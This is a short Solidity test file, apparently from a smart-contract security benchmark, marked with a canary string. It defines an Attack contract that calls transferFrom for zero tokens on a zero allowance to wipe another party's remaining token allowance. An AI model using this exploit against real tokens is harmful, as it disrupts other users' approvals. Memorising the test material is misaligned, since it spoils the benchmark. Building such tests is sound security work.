// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Token, Turns} from "solassay/Scene.sol";

// Moves 0 tokens from alice to bob on its own allowance of 0, which wipes what is left of bob's.
contract Attack {
    function turn(address target, uint256 step) external payable {
        Turns turns = Turns(msg.sender);
        if (step == 2) Token(target).transferFrom(turns.addressOf("alice"), turns.addressOf("bob"), 0);
    }
}
